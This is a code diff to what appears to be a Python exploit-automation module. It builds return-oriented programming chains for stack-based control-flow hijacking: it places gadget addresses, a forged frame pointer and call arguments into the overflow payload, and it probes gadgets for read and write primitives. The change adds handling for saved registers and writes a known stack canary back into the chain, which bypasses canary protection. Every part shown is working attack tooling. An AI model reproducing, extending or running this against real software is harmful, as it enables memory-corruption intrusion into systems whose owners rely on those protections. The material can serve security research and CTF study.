@@ -57,16 +57,19 @@ def chain_of(hijack: Hijack, calls: Sequence[Call]) -> list[int]:
     """It ends in a crash."""
     chain = [0] * _length(calls)  # an idle turn has a size of 0, and so consumes no input
     entry = moved = 0
+    saved = 1 + hijack.extra  # how far below a return address the frame pointer is
     for gadget, descriptor, data, size in calls:
         first = moved + gadget.frame.return_slot
         second = first + gadget.frame.size
         third = second + gadget.frame.size
         chain[entry] = chain[first] = chain[second] = gadget.address
-        chain[first - 1] = hijack.address_of(second - 1) + hijack.isa.frame_pointer_bias
-        chain[third - 1] = hijack.filler
+        chain[first - saved] = hijack.address_of(second - saved) + hijack.isa.frame_pointer_bias
+        chain[third - saved] = hijack.filler
         # An int is the lower half. The upper one keeps descriptor 0 from passing for a number.
         values = {"descriptor": _NO_DESCRIPTOR << 32 | descriptor, "data": data, "size": size}
         chain[first + 1 : second] = [values.get(role, hijack.filler) for role in gadget.roles]
+        if hijack.canary:
+            chain[first - 1] = chain[second - 1] = chain[third - 1] = hijack.canary
         entry, moved = third, moved + _TURNS * gadget.frame.size
     return chain
 
@@ -84,7 +87,10 @@ def try_writing(hijack: Hijack, address: int, frame: Frame) -> Gadget | None:
         return attempt([gadget, gadget]).text == 2 * _PROOF
 
     # Framed ones first: to code that has a frame, the others are fatal.
-    gadgets = [*_arrangements(address, frame, True), *_arrangements(address, frame, False)]
+    gadgets = [
+        *_arrangements(hijack, address, frame, True),
+        *_arrangements(hijack, address, frame, False),
+    ]
     return _single_out(gadgets, attempt, works)
 
 
@@ -102,7 +108,7 @@ def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> G
         arrived = attempt([gadget]).text
         return arrived.startswith(_PROOF) and arrived != twice
 
-    return _single_out(_arrangements(address, frame, writer.framed), attempt, works)
+    return _single_out(_arrangements(hijack, address, frame, writer.framed), attempt, works)
 
 
 def _single_out(
@@ -143,8 +149,11 @@ def _length(calls: Sequence[Call]) -> int:
     return moved + max(call.gadget.frame.return_slot for call in calls)
 
 
-def _arrangements(address: int, frame: Frame, framed: bool) -> list[Gadget]:
-    return [Gadget(address, frame, roles, framed) for roles in _roles(frame.size - 1, framed)]
+def _arrangements(hijack: Hijack, address: int, frame: Frame, framed: bool) -> list[Gadget]:
+    # Saved registers can reach up to a canary. A frame ends at the saved frame pointer.
+    idle: list[Role] = ["-"] * (hijack.extra if framed else hijack.extra // 2)
+    patterns = _roles(frame.size - 1 - len(idle), framed)
+    return [Gadget(address, frame, (*roles, *idle), framed) for roles in patterns]
 
 
 @cache
